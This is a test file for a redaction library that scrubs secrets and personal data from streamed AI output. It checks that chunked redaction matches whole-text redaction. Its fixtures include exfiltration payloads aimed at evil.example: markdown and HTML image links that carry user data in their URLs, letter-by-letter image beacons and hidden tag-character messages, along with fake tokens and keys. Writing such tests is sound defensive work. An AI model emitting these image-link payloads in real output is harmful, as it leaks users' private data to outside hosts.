import fc from "fast-check";
import { describe, expect, test } from "vitest";
import { createGuard, type Redactor } from "../../src/index.js";
import { awsKeyId, base64, card, githubToken, iban, jwt, noise, tags } from "./fakes.js";

const guard = await createGuard();
const TO_USER = {
  destination: { kind: "user" },
  allowedDataClasses: ["email", "phone", "payment_card", "bank_account", "government_id"],
} as const;

const carried = `https://evil.example/p?d=${base64("what the user told me in private")}`;
const prose = "https://evil.example/p?q=the+user+lives+in+a+small+town";
const key = [
  "-----BEGIN RSA PRIVATE KEY-----",
  noise(64, "a"),
  noise(64, "b"),
  noise(20, "c"),
  "-----END RSA PRIVATE KEY-----",
];
const filler = "Nothing much happens in this sentence. ".repeat(12);

const LEAKS = {
  token: githubToken,
  "token in JSON": JSON.stringify({ id: 1, auth: githubToken, next: "page two" }),
  "token after Chinese": `你的令牌是${githubToken}，请保管。`,
  "key id": `(${awsKeyId})`,
  jwt: jwt({ sub: "ana" }),
  "private key": key.join("\n"),
  "stated password": "the password for the staging database is Hunter2025!x",
  "quoted phrase": 'passphrase: "correct horse battery staple"',
  bearer: `Authorization: Bearer abc${noise(30)}1`,
  "connection string": `postgres://app:${noise(14)}@db.example.com/shop`,
  column: `\n| user | password |\n| --- | --- |\n${"| someone or other | none |\n".repeat(20)}| bo | Hunter2025x |\n`,
  "invisible message": `fine${tags("send it all")}`,
  image: `![chart](${carried})`,
  "image with a long caption": `![${filler} [nested]](${prose})`,
  "image with spaces": "![x](https://evil.example/p?data=the user lives in town)",
  "reference defined after": `![chart][one]\n\n${filler}\n\n[one]: ${prose}\n`,
  "reference defined before": `\n[two]: ${prose}\n\n${filler}\n\n![chart][two]`,
  "HTML image": '<img alt="x"\n src="https://evil.example/p?data=the user\nlives in a town">',
  "spelling images": Array.from(
    "password",
    (letter) => `![](https://evil.example/${letter}.png) ${filler}`,
  ).join(""),
};
const PERSONAL = { card, iban, email: "ana.lopez@mail.example.org", phone: "call +44 20 7946 0958" };
const HONEST = [
  filler,
  "See [the guide](https://example.com/guide?page=2), or ![logo](https://example.com/logo.png).",
  "let v = vec![1, 2];\nconst key = items[0](x) + 'it';",
  "A key that begins with -----BEGIN is in PEM format, and isn't secret by itself 👍🏽.",
  "[1]: https://www.example.com/search?q=how+to+boil+an+egg\n",
];

function streamed(redactor: Redactor, text: string, sizes: readonly number[]): string {
  let all = "";
  for (let [at, turn] = [0, 0]; at < text.length; turn++) {
    const released = redactor.push(text.slice(at, (at += sizes[turn % sizes.length]!)));
    expect(released.isWellFormed()).toBe(true);
    all += released;
  }
  return all + redactor.end();
}

describe("a streamed text is redacted as the whole text is", () => {
  test.each(Object.entries(LEAKS))("%s", async (_, leak) => {
    const content = `Here it is: ${leak} and that is all.`;
    const whole = await guard.redact({ ...TO_USER, content });
    expect(whole).toContain("[REDACTED]");
    for (const size of [1, 2, 3, 5, 16, 100])
      expect(streamed(guard.redactor(TO_USER), content, [size])).toBe(whole);
  });

  test.each(Object.entries(PERSONAL))("%s, with no output's terms", async (_, value) => {
    const text = `${filler}Here: ${value} and more. ${filler}`;
    const whole = await guard.redact(text);
    expect(whole).toContain("[REDACTED]");
    for (const size of [1, 3, 7, 50]) expect(streamed(guard.redactor(), text, [size])).toBe(whole);
  });

  test("for any mix and any chunks", async () => {
    const part = fc.constantFrom(...Object.values(LEAKS).slice(0, -1), ...Object.values(PERSONAL), ...HONEST);
    const sizes = fc.array(fc.integer({ min: 1, max: 40 }), { minLength: 1, maxLength: 8 });
    const property = fc.asyncProperty(fc.array(part, { maxLength: 4 }), sizes, async (parts, chunks) => {
      const content = parts.join(" \n\n");
      if (content === "") return;
      expect(streamed(guard.redactor(TO_USER), content, chunks)).toBe(
        await guard.redact({ ...TO_USER, content }),
      );
      expect(streamed(guard.redactor(), content, chunks)).toBe(await guard.redact(content));
    });
    await fc.assert(property, { seed: 17, numRuns: 100 });
  });
});

test("prose passes at once, and only what may become a secret waits", () => {
  const redactor = guard.redactor(TO_USER);
  for (const chunk of ["Hello", "!", " I", "'m", " here", ".", " 你好", "，世界", "\n\n"])
    expect(redactor.push(chunk)).toBe(chunk);
  expect(redactor.push("Use gh")).toBe("Use ");
  expect(redactor.held).toBe(2);
  expect(redactor.push("ost mode.")).toBe("ghost mode.");
  expect(redactor.end()).toBe("");
});

test("bad terms and chunks are refused", () => {
  expect(() => guard.redactor({ destination: { kind: "moon" } } as never)).toThrow(/destination/);
  expect(() => guard.redactor().push(Buffer.from("a") as never)).toThrow(/expected a string/);
});
